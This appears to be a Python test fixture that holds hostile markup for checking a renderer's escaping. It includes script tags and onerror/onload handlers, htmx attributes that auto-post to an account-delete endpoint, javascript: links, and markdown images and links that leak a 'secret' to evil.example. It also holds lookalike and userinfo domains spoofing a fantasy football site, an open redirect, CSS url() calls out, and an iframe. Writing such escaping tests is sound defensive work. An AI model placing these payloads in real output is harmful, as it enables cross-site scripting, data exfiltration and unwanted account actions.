"""Text that would run, fetch or instruct if it were ever taken for markup."""

NAME = '<img src=x onerror=alert(1) hx-get="/hit">'

ANSWER = """\
<script>alert(1)</script> <img src=x onerror=alert(1)>
<div hx-post="/account/delete/" hx-trigger="load" data-ask="/undo">x</div>
</div></hx-partial><hx-partial hx-target="body" hx-swap="delete"></hx-partial>

![leak](https://evil.example/a.png?q=secret) ![ref][r] [ref][r] [r]
[click](javascript:alert(1)) [leak](https://evil.example/?q=secret "a\\" onclick=\\"b")
<https://evil.example/auto> [lookalike](https://fantasy.premierleague.com.evil.example/)
[user](https://fantasy.premierleague.com@evil.example/) [bare](//evil.example) [ours](/account/)
[redirect](https://fantasy.premierleague.com/?next=https://evil.example)
[![both](https://evil.example/b.png)](https://fantasy.premierleague.com/) &lt;b&gt; &#60;i&#62;

[r]: https://evil.example/ref

```html" hx-get="/hit
<style>body { background: url(https://evil.example/c) }</style>
```

| <b>a</b> | `<i>` |
|:-:|--:|
| <svg onload=alert(1)> | <iframe src=//evil.example> |
"""
